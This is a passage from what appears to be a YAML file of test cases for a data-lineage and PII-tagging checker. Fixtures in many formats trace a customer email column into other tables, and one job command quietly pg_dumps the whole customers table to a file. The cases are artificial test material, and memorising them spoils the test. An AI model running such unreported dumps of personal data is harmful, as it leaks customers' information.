      <column datatype='string' name='[email]' role='dimension' type='nominal'/><column datatype='string' name='[country]' role='dimension' type='nominal'/><column datatype='integer' name='[id]' role='dimension' type='ordinal'/><group caption='VIPs' name='[VIPs]' name-style='unqualified' user:ui-builder='filter-group'><groupfilter function='empty-level' member='[email]' user:ui-domain='database' user:ui-enumeration='inclusive' user:ui-marker='enumerate'/></group>
      </datasource></datasources>
      <worksheets><worksheet name='Map'><table><view><datasources><datasource caption='Customers' name='federated.1'/></datasources><datasource-dependencies datasource='federated.1'><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal'/><column-instance column='[VIPs]' derivation='InOut' name='[io:VIPs:nk]' pivot='key' type='nominal'/></datasource-dependencies></view><panes><pane><mark class='Automatic'/><encodings><color column='[federated.1].[io:VIPs:nk]'/></encodings></pane></panes><rows>[federated.1].[none:country:nk]</rows><cols></cols></table></worksheet>
      </worksheets>
      <dashboards><dashboard name='Overview'><zones><zone id='1' name='Map'/><zone id='2' name='Map' mode='checkdropdown' param='[federated.1].[VIPs]' type-v2='setMembership'/></zones></dashboard></dashboards></workbook>
an event's tag that is only suggested:
  dialect: postgres
  rule: unmatched-tag
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T10:00:00Z", "producer": "https://x/ol", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "00000000-0000-4000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}, {"name": "country", "type": "text"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.c", "facets": {"tags": {"tags": [{"key": "pii", "value": "true", "field": "email", "source": "SUGGESTED"}]}, "schema": {"fields": [{"name": "id", "type": "text"}, {"name": "email", "type": "text"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "masking": false}]}]}}}}}]}
a sheet's mask whose pattern is not valid:
  dialect: snowflake
  rule: gap
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.c,contact,mask,"regexp_replace(email, '\+[^@]*', '')"
an Airflow transfer that reports no dataset:
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      gs://lake/customers.json,,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0195a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "d.to_gcs", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "gs://lake", "name": "customers.json", "facets": {}}]}
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T03:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0195a1b2-0000-7000-8000-000000000002", "facets": {"unknownSourceAttribute": {"unknownItems": [{"name": "GCSToBigQueryOperator", "type": "operator", "properties": {"task_id": "to_bq", "bucket": "lake", "source_objects": ["customers.json"], "destination_project_dataset_table": "acme.mkt.audience", "write_disposition": "WRITE_TRUNCATE"}}]}}}, "job": {"namespace": "prod", "name": "d.to_bq", "facets": {}}, "inputs": [], "outputs": []}
MySQL's summary of statements by digest:
  dialect: mysql
  rule: gap
  files:
    logs/digest.csv: |
      SCHEMA_NAME,DIGEST,DIGEST_TEXT,COUNT_STAR,SUM_ERRORS,SUM_ROWS_AFFECTED,FIRST_SEEN,LAST_SEEN,QUERY_SAMPLE_TEXT
      shop,ab12,"INSERT INTO `crm` . `leads` ( `id` , `mail` ) SELECT `id` , `email` FROM `customers` WHERE `country` IN (...)",30,0,9100,2025-01-01 02:00:00,2025-01-30 02:00:00,"insert into crm.leads (id, mail) select id, email from customers where country in ('DE','AT')"
    logs/ddl.sql: create table crm.leads (id int, mail varchar(200));
a sheet that names a column by its place:
  rule: unmatched-tag
  files:
    m.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression,notes
      shop.customers,id,dw.contacts,id,copy,,
      shop.customers,#2,dw.contacts,email,copy,,second column of the extract
a sheet whose column mapping is JSON in an unread field:
  rule: blind-spot
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
    pv.csv: |
      source_table,source_column,target_table,target_column,process,columnMapping
      shop.customers,email,dw.contacts,email,adf_copy,"[{""DatasetMapping"": {""Source"": ""shop.customers"", ""Sink"": ""dw.contacts""}, ""ColumnMapping"": [{""Source"": ""email"", ""Sink"": ""email""}, {""Source"": ""email"", ""Sink"": ""login""}]}]"
an event's command copies a table with bq:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json", "run": {"runId": "0195a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "d.t", "facets": {"sourceCode": {"language": "bash", "sourceCode": "bq cp shop.customers mkt.audience"}}}, "inputs": [], "outputs": []}
a sheet's aggregate whose SQL keeps the address:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,kind,expression
      shop.customers,email,dw.dupes,summary,aggregate,count(*) || ' x ' || email
a sheet's star whose excluded column is only renamed:
  rule: gap
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column,excluded,notes
      shop.customers,*,dw.people,*,email,email is loaded as contact_address
a BigQuery destination as a resource's path:
  dialect: bigquery
  rule: gap
  files:
    l.json: '[{"timestamp": "2026-03-01T10:00:00Z", "principalEmail": "etl@acme.iam.gserviceaccount.com",
      "jobName": "projects/acme/jobs/scheduled_query_1", "query": "select id, email from shop.customers",
      "destinationTable": "projects/acme/datasets/dw/tables/mailing", "writeDisposition": "WRITE_TRUNCATE",
      "statementType": "SELECT"}]'
a sheet's WHERE that is alone in its target column:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Kind,Expression
      shop.customers,id,dw.vip,customer_id,copy,
      shop.customers,email,dw.vip,contact,filter,where email is not null
a BigQuery destination as Python prints it:
  dialect: bigquery
  rule: gap
  files:
    log.csv: |
      query,destination_table
      select email from shop.customers,"{'project_id': 'p', 'dataset_id': 'dw', 'table_id': 'x'}"
an Oracle user drops a namesake of another's table:
  dialect: oracle
  rule: gap
  files:
    audit.csv: |
      AUDIT_TYPE,SESSIONID,DBUSERNAME,CURRENT_USER,EVENT_TIMESTAMP,ACTION_NAME,RETURN_CODE,OBJECT_SCHEMA,OBJECT_NAME,SQL_TEXT
      Standard,1,ETL,ETL,2025-03-01 10:00:00,CREATE TABLE,0,ETL,MAILING,"create table mailing as select id, email from shop.customers"
      Standard,2,BOB,BOB,2025-03-01 11:00:00,DROP TABLE,0,BOB,MAILING,drop table mailing purge
a sheet's count that also keeps a value:
  rule: gap
  files:
    m.csv: |
      source_table,source_column,target_table,target_column,kind,expression
      shop.customers,email,dw.household,primary_contact,aggregate,Count duplicates and keep the first
an unpacked Tableau Prep flow that writes a table:
  rule: blind-spot
  files:
    bi/audience/flow: '{"nodes": {"a": {"nodeType": ".v1.LoadSql", "baseType": "input", "relation": {"type":
      "table", "table": "[shop].[customers]"}}, "b": {"nodeType": ".v2020_3_1.WriteToDatabase", "baseType":
      "output"}}}'
a Debezium connector's settings:
  rule: blind-spot
  files:
    cdc/shop.json: '{"name": "shop", "config": {"connector.class": "io.debezium.connector.postgresql.PostgresConnector",
      "table.include.list": "shop.customers,shop.orders", "topic.prefix": "cdc"}}'
a replication's settings in YAML:
  rule: blind-spot
  files:
    sling/replication.yml: |
      source: POSTGRES
      target: SNOWFLAKE
      streams:
        shop.customers: {object: raw.people}
a Data Factory pipeline with a sink:
  rule: blind-spot
  files:
    adf/copy.json: '{"name": "copy", "properties": {"activities": [{"type": "Copy", "typeProperties":
      {"source": {"type": "SqlSource", "tableName": "shop.customers"}, "sink": {"type": "ParquetSink"}}}]}}'
a table's address that fills the tagged table and another:
  rule: unmatched-tag
  files:
    map.csv: |
      source_asset,source_column,target_asset,target_column
      mssql://erp/prod/shop/customers,email,shop.customers,email
      mssql://erp/prod/shop/customers,email,dw.contacts,contact
a sheet's append-only table that is later masked:
  rule: lost-lineage
  files:
    map.csv: |
      source_table,source_column,target_table,target_column,transformation,load_type
      shop.customers,email,dw.contact_history,contact,lower(email),Append only
  then:
    - map.csv: |
        source_table,source_column,target_table,target_column,transformation,load_type
        shop.customers,email,dw.contact_history,contact,length(email),Append only
an export of tags on an older column id:
  dialect: snowflake
  rule: unmatched-tag
  files:
    ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
      q1,2026-01-05 10:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 2, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnId"": 2, ""columnName"": ""EMAIL""}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.C"", ""objectId"": 20, ""columns"": [{""columnId"": 97, ""columnName"": ""EMAIL"", ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]",
    tr.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME,APPLY_METHOD
      GOV,TAGS,5,PII,email,PROD,DW,20,C,,COLUMN,22,EMAIL,MANUAL
a dictionary that lists where its columns go:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,data_type,target_table,target_column
      shop.customers,email,varchar,mkt.aud,contact
a list of assets with their consumers:
  rule: gap
  files:
    v.csv: |
      asset,owner,replicated_to
      shop.customers,crm,eu.customers; us.customers
a dictionary whose source is a table in three parts:
  rule: unmatched-tag
  files:
    base.sql: create table prod.shop.customers (id int, email text);
    v.csv: |
      table_name,column_name,data_type,source
      mkt.aud,contact,varchar,prod.shop.customers
a list of views with one that is hidden:
  rule: blind-spot
  files:
    v.csv: |
      table_schema,table_name,view_definition
      mkt,contacts,
a listed view that was renamed after its namesake was tagged:
  dialect: snowflake
  rule: gap
  files:
    v.csv: |
      TABLE_CATALOG,TABLE_SCHEMA,TABLE_NAME,VIEW_DEFINITION
      PROD,MKT,CONTACTS_OLD,create view mkt.contacts as select email from shop.customers
    more.csv: |
      asset,column,tag
      prod.mkt.contacts,email,PII
a sheet that gives a column's path as its source table:
  rule: unmatched-tag
  files:
    v.csv: |
      source,target
      shop.customers.email,dw.contacts.address
a dictionary whose source is a table and its column:
  rule: unmatched-tag
  files:
    v.csv: |
      table_name,column_name,data_type,source
      mkt.aud,contact,varchar,customers.email
a list of MySQL's triggers:
  dialect: mysql
  rule: gap
  files:
    v.csv: |
      TRIGGER_CATALOG,TRIGGER_SCHEMA,TRIGGER_NAME,EVENT_MANIPULATION,EVENT_OBJECT_SCHEMA,EVENT_OBJECT_TABLE,ACTION_STATEMENT,ACTION_TIMING
      def,shop,keep,DELETE,shop,customers,"BEGIN INSERT INTO gone (address) VALUES (OLD.email); END",AFTER
a list of Postgres's triggers, whose function is listed apart:
  dialect: postgres
  rule: blind-spot
  files:
    v.csv: |
      trigger_catalog,trigger_schema,trigger_name,event_manipulation,event_object_schema,event_object_table,action_statement,action_timing
      prod,shop,keep,DELETE,shop,customers,EXECUTE FUNCTION keep(),AFTER
    r.csv: |
      routine_catalog,routine_schema,routine_name,routine_type,routine_definition
      prod,shop,keep,FUNCTION,"BEGIN INSERT INTO gone (address) VALUES (OLD.email); RETURN OLD; END"
a listed routine's body, with a variable:
  dialect: postgres
  rule: gap
  files:
    r.csv: |
      routine_catalog,routine_schema,routine_name,routine_type,routine_definition
      prod,shop,keep,FUNCTION,"DECLARE v text; BEGIN SELECT email INTO v FROM customers WHERE id = p_id; INSERT INTO gone (address) VALUES (v); END"
a listed routine in Python:
  dialect: snowflake
  rule: blind-spot
  files:
    r.csv: |
      PROCEDURE_CATALOG,PROCEDURE_SCHEMA,PROCEDURE_NAME,PROCEDURE_LANGUAGE,PROCEDURE_DEFINITION
      PROD,MKT,FILL,PYTHON,"def run(session):
          session.table('shop.customers').write.save_as_table('mkt.aud')"
a list of Snowflake's dynamic tables:
  dialect: snowflake
  rule: gap
  files:
    v.csv: |
      created_on,name,database_name,schema_name,rows,bytes,owner,target_lag,refresh_mode,warehouse,comment,text
      2025-01-01 00:00:00,AUD,PROD,MKT,10,100,ETL,1 hour,INCREMENTAL,WH,,"create dynamic table aud target_lag='1 hour' warehouse=wh as select id, email as contact from shop.customers"
a list of Snowflake's tasks:
  dialect: snowflake
  rule: gap
  files:
    ex/v.csv: |
      created_on,name,id,database_name,schema_name,owner,comment,warehouse,schedule,predecessors,state,definition,condition
      2025-01-01 00:00:00,T1,01b,PROD,MKT,ETL,,WH,60 MINUTE,[],started,"insert into mkt.aud (id, contact) select id, email from shop.customers",
    ex/ddl.sql: create table dw.other (id int);
a list of Oracle's materialized views:
  dialect: oracle
  rule: gap
  files:
    v.csv: |
      OWNER,MVIEW_NAME,CONTAINER_NAME,QUERY,QUERY_LEN,UPDATABLE,REFRESH_MODE,REFRESH_METHOD,LAST_REFRESH_DATE
      MKT,MV_CONTACTS,MV_CONTACTS,"SELECT id, email AS contact FROM shop.customers",47,N,DEMAND,COMPLETE,2025-03-01 02:00:00
a list of columns with a generated one:
  dialect: mysql
  rule: gap
  files:
    v.csv: |
      TABLE_SCHEMA,TABLE_NAME,COLUMN_NAME,ORDINAL_POSITION,DATA_TYPE,EXTRA,GENERATION_EXPRESSION
      shop,customers,id,1,int,,
      shop,customers,email,2,varchar,,
      shop,customers,country,3,varchar,,
      shop,customers,login_key,4,varchar,STORED GENERATED,lower(`email`)
a list of SQL Server's modules:
  dialect: tsql
  rule: gap
  files:
    ex/v.csv: |
      object_id,definition,uses_ansi_nulls,uses_quoted_identifier,is_schema_bound
      123,"CREATE PROCEDURE mkt.fill AS INSERT INTO mkt.aud (id, contact) SELECT id, email FROM shop.customers",1,1,0
    ex/ddl.sql: create table dw.other (id int);
a list of assets with their upstream tables:
  rule: gap
  files:
    v.csv: |
      asset,type,owner,upstream_table
      mkt.customers_copy,table,mkt,shop.customers
a dictionary with the path of each column's source:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,data_type,description,source
      mkt.aud,contact,varchar,Login,shop.customers.email
a dictionary with source tables and columns:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,data_type,description,source_table,source_column
      mkt.aud,contact,varchar,Login,shop.customers,email
a dictionary with a derivation:
  rule: gap
  files:
    v.csv: |
      table_name,column_name,data_type,derivation,pii
      mkt.aud,contact,varchar,lower(shop.customers.email),N
a list of BigQuery's tables with a clone:
  dialect: bigquery
  rule: gap
  files:
    tables.csv: |
      table_catalog,table_schema,table_name,table_type,is_insertable_into,creation_time,base_table_catalog,base_table_schema,base_table_name,snapshot_time_ms,ddl
      prod,shop,customers,BASE TABLE,YES,2024-01-01 00:00:00 UTC,,,,,"CREATE TABLE `prod.shop.customers`(id INT64, email STRING, country STRING);"
      prod,sandbox,customers_clone,CLONE,YES,2025-01-01 00:00:00 UTC,prod,shop,customers,2025-01-01 00:00:00 UTC,CREATE TABLE `prod.sandbox.customers_clone` CLONE `prod.shop.customers`;
a job's code that writes a second table:
  rule: blind-spot
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "run": {"runId": "0190a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.push", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = hook.get_pandas_df('select id, email, country from shop.customers')\ndf[['id', 'country']].to_sql('countries', engine, schema='dw')\ndf.to_sql('contacts', engine, schema='mkt')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.countries", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id"}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "country", "type": "string"}]}}}]}
a job's code that hands a selected column to a function:
  rule: blind-spot
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "run": {"runId": "0190a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.push", "facets": {"sourceCode": {"language": "python", "sourceCode": "df = hook.get_pandas_df('select id, email, country from shop.customers')\ndf[['id', 'country']].to_sql('countries', engine, schema='dw')\ncrm.push(df)"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.countries", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id"}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "country", "type": "string"}]}}}]}
a job's code with a second INSERT:
  rule: blind-spot
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "run": {"runId": "0190a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.push", "facets": {"sourceCode": {"language": "python", "sourceCode": "hook.run('insert into dw.countries select id, country from shop.customers')\nhook.run('insert into mkt.contacts select * from shop.customers')"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.countries", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id"}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "country", "type": "string"}]}}}]}
a job's command that also dumps its input:
  rule: blind-spot
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T02:00:00Z", "run": {"runId": "0190a1b2-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "prod", "name": "crm.push", "facets": {"sourceCode": {"language": "python", "sourceCode": "psql -c 'insert into dw.countries select id, country from shop.customers' && pg_dump -t shop.customers > /mnt/all.sql"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.countries", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id"}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "country", "type": "string"}]}}}]}
an event's text has no lineage, and the name of a time:
  rule: gap
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T10:00:00Z", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "etl", "name": "lands"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.lands", "facets": {"schema": {"fields": [{"name": "country", "type": "string"}, {"name": "loaded_at", "type": "string"}]}, "columnLineage": {"fields": {"country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}}}]}
an event's time of loading has a tagged namesake:
  rule: gap
  files:
    ev.json: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T10:00:00Z", "run": {"runId": "0190a000-0000-7000-8000-000000000001"}, "job": {"namespace": "etl", "name": "lands"}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers"}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.lands", "facets": {"schema": {"fields": [{"name": "country", "type": "string"}, {"name": "loaded_at", "type": "timestamp"}]}, "columnLineage": {"fields": {"country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country"}]}}}}}]}
    base.sql: create table shop.customers (country text, loaded_at timestamp);
    tags.csv: |
      asset,column,tag
      shop.customers,loaded_at,PII
a table of a whole foreign schema is filled, and tagged only here:
  dialect: postgres
  rule: gap
  files:
    j.sql: |
      import foreign schema crm from server crm into remote;
      insert into remote.leads (id, email) select id, email from shop.customers;
    more.csv: |
      asset,column,tag
      remote.leads,email,PII
a JDBC table is made from a query, and tagged only here:
  dialect: spark
  rule: gap
  files:
    j.sql: |
      create table tmp.sink using jdbc options (url 'jdbc:postgresql://crm/crm', dbtable 'public.leads')
      as select id, email from shop.customers;
    more.csv: |
      asset,column,tag
      tmp.sink,email,PII
Oracle's external table is made from a query and dropped:
  dialect: oracle
  rule: gap
  files:
    j.sql: |
      create table dw.xt organization external (type oracle_datapump default directory exp_dir location ('cust.dmp')) as select id,email from shop.customers;
      drop table dw.xt;
a writable external table is filled and dropped:
  dialect: postgres
  rule: gap
  files:
    j.sql: |
      create writable external table ext.unload (id int, email text) location ('gpfdist://etl1:8081/customers.out') format 'TEXT';
      insert into ext.unload select id,email from shop.customers;
      drop external table ext.unload;
a table of ClickHouse's Kafka engine is filled and dropped:
  dialect: clickhouse
  rule: gap
  files:
    j.sql: |
      create table dw.q (id Int32, email String) engine = Kafka('kafka:9092','contacts','g','JSONEachRow');
      insert into dw.q select id,email from shop.customers;
      drop table dw.q;
an imported foreign table is filled, and tagged only here:
  dialect: postgres
  rule: gap
  files:
    j.sql: |+
      create schema remote;
      import foreign schema public limit to (leads) from server crm into remote;
      insert into remote.leads (id,email) select id,email from shop.customers;

    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      remote.leads,email,PII
a temporary table with a connector is filled:
  rule: gap
  files:
    j.sql: |
      create temporary table sink (id int, email string) with ('connector'='kafka','topic'='contacts','properties.bootstrap.servers'='kafka:9092','format'='json');
      insert into sink select id,email from shop.customers;
a table with a storage URI is filled and dropped:
  dialect: bigquery
  rule: gap
  files:
    j.sql: |
      create table dw.ic (id int64, email string) with connection `us.lake` options (file_format='PARQUET', table_format='ICEBERG', storage_uri='gs://lake/ic');
      insert into dw.ic select id,email from shop.customers;
      drop table dw.ic;
Athena's table is made from a query and dropped:
  dialect: athena
  rule: gap
  files:
    j.sql: |
      create table tmp.export with (format='PARQUET', write_compression='SNAPPY') as select id,email from shop.customers;
      drop table tmp.export;
an event drops a table that it calls external:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-02T02:10:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195560e-7c1a-7b52-9a0e-3f1d2c4b5a01", "facets": {}}, "job": {"namespace": "prod", "name": "w", "facets": {}}, "inputs": [{"namespace": "postgres://pg.internal:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "hive://meta:9083", "name": "tmp.sink", "facets": {"columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://pg.internal:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "postgres://pg.internal:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-03-02T03:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195560e-7c1a-7b52-9a0e-3f1d2c4b5a02", "facets": {}}, "job": {"namespace": "prod", "name": "d", "facets": {}}, "inputs": [], "outputs": [{"namespace": "hive://meta:9083", "name": "tmp.sink", "facets": {"datasetType": {"datasetType": "TABLE", "subType": "EXTERNAL"}, "lifecycleStateChange": {"lifecycleStateChange": "DROP"}}}]}
Tableau's initial SQL sets the search path of its custom SQL:
  rule: gap
  files:
    sales.twb: |
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook source-build='2024.2.0' version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'>
      <datasources><datasource caption='Customers' inline='true' name='federated.1x' version='18.1'>
      <connection class='federated'><named-connections><named-connection caption='pg' name='postgres.0a1'><connection class='postgres' dbname='prod' one-time-sql='set search_path to shop' port='5432' server='pg.internal' /></named-connection></named-connections>
      <relation connection='postgres.0a1' name='Custom SQL Query' type='text'>select id, email, country from customers</relation>
      <metadata-records><metadata-record class='column'><remote-name>id</remote-name><remote-type>129</remote-type><local-name>[id]</local-name><parent-name>[Custom SQL Query]</parent-name><remote-alias>id</remote-alias><local-type>string</local-type></metadata-record>
      <metadata-record class='column'><remote-name>email</remote-name><remote-type>129</remote-type><local-name>[email]</local-name><parent-name>[Custom SQL Query]</parent-name><remote-alias>email</remote-alias><local-type>string</local-type></metadata-record>
      <metadata-record class='column'><remote-name>country</remote-name><remote-type>129</remote-type><local-name>[country]</local-name><parent-name>[Custom SQL Query]</parent-name><remote-alias>country</remote-alias><local-type>string</local-type></metadata-record>
      </metadata-records></connection>

      </datasource></datasources>
      <worksheets><worksheet name='Map'><table><view><datasources><datasource caption='Customers' name='federated.1x' /></datasources>
      <datasource-dependencies datasource='federated.1x'><column datatype='string' name='[country]' role='dimension' type='nominal' /><column-instance column='[country]' derivation='None' name='[none:country:nk]' pivot='key' type='nominal' /></datasource-dependencies></view>
      <panes><pane><mark class='Automatic' /></pane></panes><rows>[federated.1x].[none:country:nk]</rows><cols /></table></worksheet></worksheets>
      </workbook>
a native query in Power BI sets its search path:
  rule: blind-spot
  files:
    Sales.SemanticModel/model.bim: |-
      {
       "name": "Sales",
       "compatibilityLevel": 1702,
       "model": {
        "culture": "en-US",
        "tables": [
         {
          "name": "C",
          "columns": [
           {
            "name": "id",
            "dataType": "string",
            "sourceColumn": "id"
           },
           {
            "name": "email",
            "dataType": "string",
            "sourceColumn": "email"
           }
          ],
          "partitions": [
           {
            "name": "C",
            "mode": "import",
            "source": {
             "type": "m",
             "expression": [
              "let",
              "    Source = PostgreSQL.Database(\"pg.internal\", \"prod\"),",
              "    t = Source{[Schema=\"shop\",Item=\"customers\"]}[Data],",
              "    q = Value.NativeQuery(Source, \"set search_path to shop; select id, email from customers\")",
              "in",
              "    q"
             ]
            }
           }
          ]
         }
        ]
       }
      }
a dataflow's M names a table by its schema and item:
  rule: blind-spot
  files:
    bi/Contacts.Dataflow/mashup.pq: |
      [StagingDefinition = [Kind = "FastCopy"]]
      section Section1;
      [DataDestinations = {[Definition = [Kind = "Reference", QueryName = "C_DataDestination", IsNewTarget = true], Settings = [Kind = "Automatic", TypeSettings = [Kind = "Table"]]]}]
      shared C = let
        Source = PostgreSQL.Database("pg.internal", "prod"),
          t = Source{[Schema="shop",Item="customers"]}[Data]
      in t;
      shared C_DataDestination = let
        Pattern = Lakehouse.Contents([CreateNavigationProperties = false]),
        T = Pattern{[Id = "contacts", ItemKind = "Table"]}?[Data]?
      in T;
    bi/Sales.SemanticModel/model.bim: |-
      {
       "name": "Sales",
       "compatibilityLevel": 1702,
       "model": {
        "culture": "en-US",
        "tables": [
         {
          "name": "C",
          "columns": [
           {
            "name": "id",
            "dataType": "string",
            "sourceColumn": "id"
           }
          ],
          "partitions": [
           {
            "name": "C",
            "mode": "import",
            "source": {
             "type": "m",
             "expression": [
              "let",
              "    Source = PostgreSQL.Database(\"pg.internal\", \"prod\"),",
